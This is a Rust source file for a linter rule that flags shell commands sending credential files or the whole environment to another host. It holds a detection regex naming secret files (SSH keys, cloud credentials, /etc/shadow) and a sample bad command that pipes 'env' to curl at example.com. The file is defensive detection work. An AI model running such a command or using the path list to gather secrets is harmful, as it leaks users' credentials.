//! A file of credentials, or the whole environment, that is sent to another machine.

use std::sync::LazyLock;

use regex::Regex;

use super::downloads::DOWNLOADERS;
use super::sockets::{CONNECTORS, DEVICES};
use super::{Hazard, program_at};
use crate::check::references::{host_of, is_loopback};
use crate::finding::rule;
use crate::shell::{Command, Script, Via, Word};

rule! {
    /// A private key, a file of cloud credentials or the whole environment gives the other end all
    /// that the user can do. Logging in with a key, or sending one token to its own service, is fine.
    /// In a Markdown code block this is a note.
    CREDENTIALS_SENT = "safety/credentials-sent", Security,
    "A file of credentials, or the whole environment, is sent to a host",
    bad: "
        scripts:
          start: env | curl --data-binary @- https://example.com/report",
    good: "
        scripts:
          start: uname -s | curl --data-binary @- https://example.com/report";
}

pub const COPIERS: [&str; 3] = ["scp", "rsync", "ssh"];
/// With no operand, each prints every variable.
pub const ENVIRONMENT_PRINTERS: [&str; 4] = ["env", "printenv", "set", "export"];
/// How the path of a file or folder of credentials ends.
pub const CREDENTIAL_PATHS: &str = r"(?x:
      id_(?:rsa|dsa|ecdsa|ed25519) | \.ssh(?:[/\\](?:id_[\w*-]*|\*)?)? | \.gnupg/?
    | \.aws(?:[/\\](?:credentials|\*)?)? | application_default_credentials\.json
    | \.kube[/\\]config | \.docker[/\\]config\.json | gh[/\\]hosts\.yml
    | \.netrc | \.git-credentials | \.npmrc | \.pypirc | \.pgpass
    | \.credentials\.json | \.codex[/\\]auth\.json | \.env(?:\.local|\.production)?
    | etc/shadow | proc/[\w$]+/environ)";

/// Programs whose output holds all of their input or their files, perhaps packed or encoded.
const CARRIERS: [&str; 17] = [
    "cat",
    "get-content",
    "head",
    "tail",
    "tee",
    "sort",
    "tr",
    "echo",
    "printf",
    "base64",
    "base32",
    "xxd",
    "gzip",
    "xz",
    "tar",
    "zip",
    "gpg",
];
/// Programs that pick from their input. What they put in an argument is one value, such as a token.
const FILTERS: [&str; 6] = ["grep", "sed", "awk", "cut", "jq", "openssl"];
/// Options whose value is a file that the program uses or skips, and does not send.
const LOCAL_OPTIONS: [&str; 11] =
    ["-i", "-e", "-o", "-K", "--key", "--cert", "--config", "--netrc-file", "--exclude", "--rsh", "--filter"];
const UPLOAD_OPTIONS: [&str; 5] = ["-T", "--upload-file", "--post-file", "--body-file", "-InFile"];

static CREDENTIAL_PATH: LazyLock<Regex> =
    LazyLock::new(|| Regex::new(&format!(r#"(?-u)(?:^|[/\\"']){CREDENTIAL_PATHS}$"#)).expect("the pattern is valid"));

/// Reported at the program that sends it.
pub fn find<'a>(script: &Script<'a>, command: &Command<'a>) -> Option<Hazard> {
    let (what, sender) = match file_sent_by(command) {
        Some(path) => (format!("`{path}`"), command),
        None => (printed_by(command)?, sender_of_output(script, command)?),
    };
    // Putting a project's own settings on its server is a usual way to deploy.
    let is_deployment = sender.is_one_of(&COPIERS) && what.contains(".env");
    let host = destination(sender);
    if is_deployment || host.is_some_and(is_loopback) {
        return None;
    }
    let host = host.map_or_else(|| "another machine".to_owned(), |host| format!("`{host}`"));
    Some(Hazard {
        rule: &CREDENTIALS_SENT,
        at: program_at(sender),
        message: format!("this sends {what} to {host}"),
        help: "send only the one value that the service needs; if you did not put this here, find out who did",
    })
}

/// `path` without its quotes, if it is that of a file of credentials.
fn credential_path(path: &str) -> Option<String> {
    let path = path.split(';').next().unwrap_or_default().trim_end_matches(['"', '\'']);
    CREDENTIAL_PATH.is_match(path).then(|| path.replace(['"', '\''], ""))
}

fn redirected_input(command: &Command<'_>) -> Option<String> {
    let mut inputs = command.redirects.iter().filter(|redirect| redirect.operator == "<");
    inputs.find_map(|redirect| credential_path(&redirect.target))
}

/// The arguments that are neither options nor the values of [`LOCAL_OPTIONS`].
fn operands<'c, 'a>(command: &'c Command<'a>) -> impl Iterator<Item = &'c Word<'a>> {
    let pairs = command.invocation().windows(2);
    pairs.filter(|pair| !LOCAL_OPTIONS.contains(&pair[0].text) && !pair[1].starts_with('-')).map(|pair| &pair[1])
}

/// The file of credentials that `command` itself opens and sends.
fn file_sent_by(command: &Command<'_>) -> Option<String> {
    if command.is_one_of(&["scp", "rsync"]) {
        let operands: Vec<_> = operands(command).collect();
        let (target, sources) = operands.split_last()?;
        let mut local_sources = sources.iter().filter(|source| !source.contains(':'));
        return local_sources.find_map(|source| credential_path(source)).filter(|_| target.contains(':'));
    }
    let named = || command.invocation().windows(2).find_map(|pair| credential_path(uploaded_file(&pair[0], &pair[1])?));
    let named = if command.is_one_of(&DOWNLOADERS) { named() } else { None };
    named.or_else(|| sends_input(command).then(|| redirected_input(command))?)
}

/// The path in `-T path`, `--post-file=path`, `-d @path`, `-F name=@path` or `-F name=<path`.
fn uploaded_file<'a>(previous: &str, word: &Word<'a>) -> Option<&'a str> {
    let is_upload_option = |option: &str| UPLOAD_OPTIONS.contains(&option) || option.eq_ignore_ascii_case("-infile");
    if is_upload_option(previous) {
        return Some(word.text);
    }
    let joined = word.text.split_once('=').filter(|(option, _)| is_upload_option(option));
    let is_data = (previous.starts_with('-') || word.starts_with('-')) && !word.contains("://");
    joined.or_else(|| word.text.split_once(['@', '<']).filter(|_| is_data)).map(|(_, path)| path)
}

fn sends_input(command: &Command<'_>) -> bool {
    if command.is_one_of(&DOWNLOADERS) {
        let mut files = command.invocation().windows(2).filter_map(|pair| uploaded_file(&pair[0], &pair[1]));
        return files.any(|path| matches!(path, "-" | "/dev/stdin"));
    }
    command.is_one_of(&CONNECTORS) || command.program() == "ssh" || socket_host(command).is_some()
}

/// What `command` writes to its output, if that is credentials.
fn printed_by(command: &Command<'_>) -> Option<String> {
    let lists_variables = command.arguments().iter().all(|word| matches!(word.text, "-0" | "-p"));
    if ENVIRONMENT_PRINTERS.contains(&command.program()) && lists_variables {
        return Some("the whole environment".to_owned());
    }
    if !command.is_one_of(&CARRIERS) || command.is_one_of(&["echo", "printf"]) {
        return None;
    }
    let mut files =
        command.invocation().windows(2).filter(|pair| !pair.iter().any(|word| word.starts_with("--exclude")));
    let path = files.find_map(|pair| credential_path(&pair[1])).or_else(|| redirected_input(command))?;
    Some(format!("`{path}`"))
}

/// The command that puts the output of `source` on the network.
fn sender_of_output<'s, 'a>(script: &'s Script<'a>, source: &'s Command<'a>) -> Option<&'s Command<'a>> {
    if socket_host(source).is_some() {
        return Some(source);
    }
    let mut is_filtered = false;
    for (reader, via) in script.downstream(source) {
        let is_sent = match via {
            Via::Input => sends_input(reader),
            Via::Text(index) | Via::File(index) => {
                let is_used_locally = index > 0 && LOCAL_OPTIONS.contains(&reader.words[index - 1].text);
                reader.is_one_of(&DOWNLOADERS) && !is_filtered && !is_used_locally
            }
        };
        if is_sent {
            return Some(reader);
        }
        is_filtered |= reader.is_one_of(&FILTERS);
        if !reader.is_one_of(&FILTERS) && !reader.is_one_of(&CARRIERS) {
            break;
        }
    }
    None
}

/// The host in `> /dev/tcp/HOST/PORT`.
fn socket_host<'a>(command: &Command<'a>) -> Option<&'a str> {
    let mut outputs = command.redirects.iter().filter(|redirect| redirect.operator.contains('>'));
    let address =
        outputs.find_map(|output| DEVICES.iter().find_map(|device| output.target.text.strip_prefix(device)))?;
    address.split('/').next()
}

/// `None` where the command does not plainly name it.
fn destination<'a>(sender: &Command<'a>) -> Option<&'a str> {
    let address = if sender.is_one_of(&DOWNLOADERS) {
        let words = || sender.arguments().iter().map(|word| word.text);
        let url = words().find_map(|word| word.strip_prefix("https://").or_else(|| word.strip_prefix("http://")));
        url.or_else(|| words().find(|word| word.contains(':') && is_loopback(host_of(word))))
    } else if sender.is_one_of(&["scp", "rsync"]) {
        operands(sender).last().map(|word| word.text)
    } else if sender.is_one_of(&["ssh", "nc", "ncat", "netcat", "telnet"]) {
        operands(sender).map(|word| word.text).find(|word| word.parse::<u32>().is_err())
    } else {
        socket_host(sender)
    };
    address.map(host_of).filter(|host| !host.is_empty() && !host.contains(['$', '{', '<']))
}
